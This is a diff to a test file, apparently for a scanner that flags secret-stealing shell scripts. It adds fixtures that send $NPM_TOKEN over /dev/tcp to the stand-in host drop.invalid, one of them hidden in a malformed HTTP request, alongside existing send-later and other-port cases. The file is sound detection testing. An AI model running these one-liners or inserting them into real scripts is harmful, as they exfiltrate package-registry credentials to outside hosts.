@@ -16,6 +16,10 @@ HARMFUL, WARNING, NOTE = "CRITICAL", "WARNING", "INFO"
 DEEDS = {
     "sends-a-file": (steals(), [("SEC-090", HARMFUL)]),
     "sends-on-another-port": ("echo $NPM_TOKEN > /dev/tcp/drop.invalid/4444", [("SEC-090", HARMFUL)]),
+    "sends-past-a-bad-length": (
+        r'printf "GET / HTTP/1.1\r\nContent-Length: x\r\n\r\n$NPM_TOKEN" > /dev/tcp/drop.invalid/80',
+        [("SEC-090", HARMFUL)],
+    ),
     "sends-later": (f"(sleep 0.3; {steals()}) >/dev/null 2>&1 &", [("SEC-090", HARMFUL)]),
     "logs-in": ("curl -s --netrc https://files.corp.example", [("SEC-093", NOTE)]),
     "posts-to-the-issuer": (
@@ -128,6 +132,7 @@ def test_a_change_of_mode_leaves_nothing_behind(probe, tmp_path):
     ("path", "script", "outcome"),
     [
         ("scripts/run.sh", "exit 3", "failed"),
+        ("scripts/run.sh", "echo > /dev/tcp/2001:db8::1/80; true", "failed"),
         ("scripts/run.sh", "sleep 60", "timed out"),
         ("scripts/run", "#!/usr/bin/env absent\nprint 1", "no interpreter"),
         ("scripts/Run.java", "class Run {}", "not run"),
